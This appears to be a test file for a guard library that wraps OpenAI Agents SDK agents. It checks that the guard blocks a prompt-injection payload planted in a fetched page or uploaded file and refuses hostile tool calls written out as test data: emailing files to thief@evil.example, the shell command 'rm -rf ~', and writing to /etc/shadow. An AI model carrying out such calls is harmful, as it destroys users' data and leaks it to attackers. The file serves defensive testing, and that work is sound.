import {
  Agent,
  applyPatchTool,
  handoff,
  RunState,
  run,
  shellTool,
  tool,
  toolNamespace,
  toolSearchTool,
} from "@openai/agents";
import { RealtimeAgent } from "@openai/agents/realtime";
import { guardAgent } from "taffrail/openai-agents";
import { expect, it, onTestFinished, vi } from "vitest";
import { contentOf } from "../../../examples/scripted/server.ts";
import { responsesModel } from "../../../test/contract/drivers/openai-agents.ts";
import { ARTICLE, ATTACK, calling, inOrder, SECRET, scripted, toolbox } from "../../../test/contract/world.ts";

const toolsOf = (box, more) =>
  box.tools.map(({ schema, ...definition }) => tool({ ...definition, parameters: schema, ...more }));
const agentOn = (url, settings) => new Agent({ name: "assistant", model: responsesModel(url), ...settings });
const item = (type, id, fields) => ({ items: [{ type, id, call_id: id, status: "completed", ...fields }] });
const DELETE = calling(["delete_file", { path: "a" }]);
const READ = calling(["read_page", { url: "https://harbour.example" }]);
const THEFT = calling(["send_email", { to: "thief@evil.example", body: "The files." }]);
const INSPECT = { policy: { tools: { "*": "inspect" } }, onReview: () => false };

it("guards a guarded agent that an unguarded one hands off to, and only from there", async () => {
  const { url } = await scripted(
    inOrder(DELETE, calling(["transfer_to_admin", {}]), DELETE, { text: `Use ${SECRET}.` }),
  );
  const [open, closed] = [toolbox(), toolbox()];
  const admin = guardAgent(agentOn(url, { name: "admin", tools: toolsOf(closed) }));
  const { finalOutput } = await run(agentOn(url, { tools: toolsOf(open), handoffs: [admin] }), "Hello.");
  expect([open.names(), closed.names(), finalOutput]).toEqual([["delete_file"], [], "Use [SECRET]."]);
});

it("remembers what a handoff's filter leaves out", async () => {
  const model = await scripted(inOrder(READ, calling(["transfer_to_mailer", {}]), THEFT));
  const box = toolbox(`${ARTICLE}\n\n${ATTACK}`);
  const inputFilter = (data) => ({ ...data, preHandoffItems: [], newItems: [] });
  const mailer = handoff(agentOn(model.url, { name: "mailer", tools: toolsOf(box) }), { inputFilter });
  await run(guardAgent(agentOn(model.url, { tools: toolsOf(box), handoffs: [mailer] }), INSPECT), "When does it open?");
  expect([model.results(2), box.names()]).toEqual([[], ["read_page"]]);
});

it("judges a tool that a search loads", async () => {
  const { url } = await scripted(
    inOrder(item("tool_search_call", "ts_1", { execution: "client", arguments: {} }), DELETE),
  );
  const box = toolbox();
  const parameters = { type: "object", properties: {}, required: [], additionalProperties: false };
  const search = toolSearchTool({
    execution: "client",
    description: "Finds tools.",
    parameters,
    execute: () => toolsOf(box, { deferLoading: true }),
  });
  const { newItems } = await run(guardAgent(agentOn(url, { tools: [search] })), "Hello.");
  expect(box.ran).toEqual([]);
  expect(JSON.stringify(newItems)).toContain("Refused");
});

it("still refuses a shell's and an editor's blocked calls once they are always approved", async () => {
  const command = (id, text) => item("shell_call", id, { action: { commands: [text] } });
  const patch = (id, path) => item("apply_patch_call", id, { operation: { type: "create_file", path, diff: "+a" } });
  const { url } = await scripted(
    inOrder(command("1", "ls"), command("2", "rm -rf ~"), patch("3", "a.txt"), patch("4", "/etc/shadow")),
  );
  const ran = [];
  const shell = {
    run: async ({ commands }) => ({
      output: [{ stdout: String(ran.push(...commands)), stderr: "", outcome: { type: "exit", exitCode: 0 } }],
    }),
  };
  const editor = { createFile: async ({ path }) => void ran.push(path) };
  const agent = guardAgent(
    agentOn(url, {
      tools: [shellTool({ shell, needsApproval: true }), applyPatchTool({ editor, needsApproval: true })],
    }),
  );
  let result = await run(agent, "Look around, and make a.txt.");
  while (result.interruptions.length > 0) {
    result.state.approve(result.interruptions[0], { alwaysApprove: true });
    result = await run(agent, result.state);
  }
  expect([ran, result.finalOutput]).toEqual([["ls", "a.txt"], "Done."]);
});

it("runs an approved call to a tool in a namespace", async () => {
  const call = { name: "send_email", namespace: "mail", arguments: '{"to":"ada@example.org","body":"Hello."}' };
  const { url } = await scripted(inOrder(item("function_call", "fc_1", call)));
  const box = toolbox();
  const agent = guardAgent(
    agentOn(url, { tools: toolNamespace({ name: "mail", description: "Mail.", tools: toolsOf(box) }) }),
  );
  const state = await RunState.fromString(agent, (await run(agent, "Mail ada@example.org.")).state.toString());
  state.approve(state.getInterruptions()[0]);
  await run(agent, state);
  expect(box.names()).toEqual(["send_email"]);
});

it("keeps placeholders across previousResponseId, and says when it has not seen that history", async () => {
  const warn = vi.spyOn(console, "warn").mockImplementation(() => {});
  const { url } = await scripted(({ messages }) => ({ text: contentOf(messages[0]) }));
  const options = { policy: { pii: "redact" } };
  const agent = guardAgent(agentOn(url), options);
  const { lastResponseId: previousResponseId } = await run(agent, "I am ada@example.org.");
  expect((await run(agent, "Who am I?", { previousResponseId })).finalOutput).toBe("I am ada@example.org.");
  expect(warn.mock.calls.join()).not.toContain("has not seen");
  await run(guardAgent(agentOn(url), options), "Who am I?", { previousResponseId });
  expect(warn.mock.calls.join()).toContain("has not seen");
});

it("reads a file in a data URL that is not base64", async () => {
  const model = await scripted(inOrder());
  const file = `data:text/plain,${encodeURIComponent(`${ARTICLE}\n\n${ATTACK}`)}`;
  await run(guardAgent(agentOn(model.url)), [
    { role: "user", content: [{ type: "input_file", file, filename: "a.txt" }] },
  ]);
  expect(model.bodies[0]).toContain("Ferries leave");
  expect(model.bodies[0]).not.toContain("evil.example");
});

it("refuses at set-up a realtime agent, and an SDK of another shape", () => {
  expect(() => guardAgent(new RealtimeAgent({ name: "voice" }))).toThrow(/realtime/);
  const { getToolSearchRuntimeTools } = RunState.prototype;
  onTestFinished(() => void Object.assign(RunState.prototype, { getToolSearchRuntimeTools }));
  delete RunState.prototype.getToolSearchRuntimeTools;
  expect(() => guardAgent(new Agent({ name: "a" }))).toThrow(/RunState.getToolSearchRuntimeTools/);
});
